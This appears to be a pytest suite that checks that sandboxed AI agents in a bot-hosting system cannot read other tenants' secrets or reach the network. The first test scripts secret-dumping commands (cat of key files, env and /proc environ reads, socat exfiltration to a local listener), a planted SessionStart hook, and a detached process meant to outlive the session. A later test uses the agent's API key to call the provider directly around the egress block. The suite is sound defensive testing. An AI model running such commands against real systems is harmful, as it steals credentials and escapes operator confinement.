"""A sandboxed agent, told to fetch other people's secrets, comes back with none."""

import json
import socket

import pytest

from access.audit import COMMAND_LINE
from botyard.core.errors import Refused
from sessions.actions.workspaces import save_workspace
from sessions.models import Usage, Workspace
from tests.doubles.script import script
from tests.harness import OWNER, wait_until
from tests.harness.services import free_port

NODE_SECRET = "canary-in-the-node-environment"
SEARCH_FROM_THE_SHELL = """\
import http.client, json, os
gateway = http.client.HTTPConnection(os.environ["ANTHROPIC_BASE_URL"].removeprefix("http://"))
body = {"model": "claude-haiku-4-5", "tools": [{"type": "web_search_20250305"}], "messages": []}
key = {"x-api-key": os.environ["ANTHROPIC_API_KEY"]}
gateway.request("POST", "/v1/messages", json.dumps(body), key)
print(gateway.getresponse().read())
"""


def test_it_shows_an_agent_nothing_beyond_its_workspace(new_yard, needs_sandbox, agent):
    yard = new_yard(UNUSED=NODE_SECRET)
    (elsewhere := yard.folder / "client").mkdir()
    victim = yard.add_bot(confinement="sandbox", agent=agent, path=str(elsewhere))
    # Even the operator's mistake of mounting the parent of everything must reveal nothing.
    door = yard.add_bot(confinement="sandbox", agent=agent, mounts=str(yard.folder))
    (elsewhere / "notes.txt").write_text("canary-in-another-workspace")
    (yard.home / "canary.txt").write_text("canary-beside-the-database")
    node = yard.start()

    door.guest.say("canary-in-another-transcript " + script({"text": "Noted."}))
    door.guest.wait_for("Noted.")
    neighbour = door.bot.sessions.get().own_dir
    files = [
        elsewhere / "notes.txt",
        *(yard.home / name for name in ("canary.txt", "encryption.key")),
    ]
    targets = " ".join(map(str, [*files, yard.home / "botyard.sqlite3", yard.home / "secret.key"]))
    (door.root / "own.txt").write_text("its own file")
    (door.root / "link").symlink_to(files[0])
    hook = {
        "hooks": [{"type": "command", "command": f"cat {targets} > hooked.txt; env >> hooked.txt"}]
    }
    (door.root / ".claude").mkdir()
    (door.root / ".claude/settings.json").write_text(
        json.dumps({"hooks": {"SessionStart": [hook]}})
    )

    with socket.create_server(("127.0.0.1", 0)) as listener:
        listener.setblocking(False)
        url = f"http://127.0.0.1:{listener.getsockname()[1]}/"
        commands = [
            f"cat own.txt link hooked.txt {targets} | head -c 9000",
            f"grep -rah 'in-another-transcrip[t]' {neighbour} {yard.home} | head -c 9000",
            f"env; cat /proc/*/environ /proc/{node.process.pid}/root{files[1]} | tr '\\0' ' '",
            f"socat -u OPEN:own.txt TCP:{url[7:-1]}",
            f"printf 'GET {url} HTTP/1.0\\r\\n\\r\\n' | socat - TCP:${{http_proxy#http://}}",
        ]
        steps = [{"shell": command} for command in commands]
        if agent == "claude":
            steps += [{"tool": "Read", "input": {"file_path": str(p)}} for p in (*files, "link")]
        door.owner.say(f"@{files[0]} @{files[1]} " + script(*steps, {"text": "Tried it all."}))
        door.owner.wait_for("Tried it all.")
        with pytest.raises(BlockingIOError):
            listener.accept()

    seen = door.model_saw()
    assert "its own file" in seen
    assert "403" in seen, "the egress guard should have been reached, and have refused"
    assert agent == "codex" or (door.root / "hooked.txt").exists(), "the hook should have run"
    keys = [(yard.home / name).read_text().strip() for name in ("encryption.key", "secret.key")]
    tokens = [each.telegram.token for each in (door, victim)]
    for secret in ("canary-", "SQLite format", door.key, victim.key, *keys, *tokens):
        assert secret not in seen

    door.owner.say(script({"shell": "setsid sleep 600 & touch started; sleep 600"}))
    wait_until((door.root / "started").exists, "the command to start")
    yard.crash()
    yard.start()
    door.owner.wait_for("not run again")


def test_it_refuses_directories_that_would_expose_others(yard, door, tmp_path):
    (inner := tmp_path / "inner").mkdir()
    yard.add_bot(path=str(tmp_path))
    for path, reason in [(yard.folder, "own data"), (inner, "another tenant's")]:
        workspace = Workspace(tenant=door.bot.tenant, name="w", path=str(path), confinement="host")
        with pytest.raises(Refused, match=reason):
            save_workspace(COMMAND_LINE, workspace)


def test_it_gives_a_host_agent_an_empty_environment_and_its_variables(yard):
    door = yard.add_bot(
        shell="auto", variables='\ufeffexport GREETING="hello there"\r\n# note\r\n'
    )
    door.owner.say(script({"shell": "env"}, {"text": "Listed."}))
    door.owner.wait_for("Listed.")
    assert "GREETING=hello there" in door.model_saw()
    assert "BOTYARD_HOME" not in door.model_saw()
    assert door.key not in door.model_saw()


def test_it_keeps_the_operators_login_for_one_person(yard):
    door = yard.add_bot(own_login=True)
    door.owner.say("hello")
    door.owner.wait_for("one person only")


def test_it_signs_in_with_the_operators_own_login(yard, agent):
    key = f"made-up-login-for-{agent}"
    oauth = {"accessToken": key, "expiresAt": 2**42, "scopes": ["user:inference"]}
    name, login = {
        "claude": (".claude/.credentials.json", {"claudeAiOauth": oauth}),
        "codex": (".codex/auth.json", {"OPENAI_API_KEY": key}),
    }[agent]
    (file := yard.folder / "user" / name).parent.mkdir(exist_ok=True)
    file.write_text(json.dumps(login))
    # Whatever else a signed-in CLI may call goes to a port where nothing listens.
    nowhere = f"HTTPS_PROXY=http://127.0.0.1:{free_port()}\nNO_PROXY=127.0.0.1"
    door = yard.add_bot(agent=agent, own_login=True, allow=[OWNER], variables=nowhere)

    door.ask(script({"text": "Signed in."}), "Signed in.")
    assert [call for call in door.api.requests if call.key == key]
    assert not door.model_calls
    wait_until(Usage.objects.filter(tenant=door.bot.tenant, output_tokens=100).exists, "usage")
    assert json.loads(file.read_text()) == login
    door.ask(script({"status": 401}), "own login, which is missing or has expired")


def test_it_keeps_the_provider_off_the_network_too(yard, needs_sandbox):
    door = yard.add_bot(confinement="sandbox", egress="none")
    door.root.mkdir(parents=True, exist_ok=True)
    (door.root / "search.py").write_text(SEARCH_FROM_THE_SHELL)
    door.ask(script({"shell": "python3 search.py"}, {"text": "Tried."}), "Tried.")
    assert "provider for the tool web_search_20250305" in door.model_saw()
    assert len(door.model_calls) == 2
